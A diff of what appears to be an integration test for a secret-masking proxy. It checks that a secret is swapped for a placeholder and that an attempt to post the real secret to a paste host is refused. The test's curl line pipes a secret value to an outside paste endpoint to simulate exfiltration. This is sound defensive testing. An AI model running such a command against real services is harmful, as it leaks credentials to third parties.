@@ -31,7 +31,7 @@ def test_a_swap_a_refused_leak_and_a_masked_echo_are_all_in_the_log(cli, client,
     leak = client.curl("-i", "-d", "@-", "https://files.test/paste", stdin=secret.value)
     echo = client.curl("-H", bearer, "https://nginx.test/echo")
 
-    assert b"403 secret_leak" in leak.stdout.lower().replace(b"secret leak", b"secret_leak")
+    assert b"coatcheck-reason: secret_leak" in leak.stdout.lower()
     assert echo.stdout.decode() == f"you sent Bearer {secret.placeholder}\n"
     seen = [(request["host"], request["authorization"]) for request in nginx.requests(2)]
     assert seen == [("nginx.test", f"Bearer {secret.value}")] * 2
